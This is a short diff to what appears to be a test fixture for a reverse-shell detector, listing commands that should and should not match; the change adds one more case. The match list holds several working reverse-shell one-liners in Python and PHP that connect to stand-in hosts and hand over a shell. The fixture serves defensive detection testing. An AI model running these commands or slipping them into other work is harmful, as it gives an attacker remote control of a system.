@@ -9,6 +9,7 @@ match:
   - python3 -c 'import socket,os,pty;s=socket.socket();s.connect(("example.net",1));os.dup2(s.fileno(),0);pty.spawn("sh")'
   - php -r '$s=fsockopen("example.net",1);exec("/bin/sh -i <&3 >&3");'
   - "python3 <<PY\ns = socket.create_connection(('example.net', 9))\nos.dup2(s.fileno(), 0)\nPY"
+  - python3 -c "import socket, subprocess; s = socket.socket(); s.connect(('a.example', 1)); subprocess.run('bash', stdin=s)"
 no_match:
   - nc -zv db.example.org 5432
   - timeout 1 bash -c 'echo > /dev/tcp/localhost/8080'
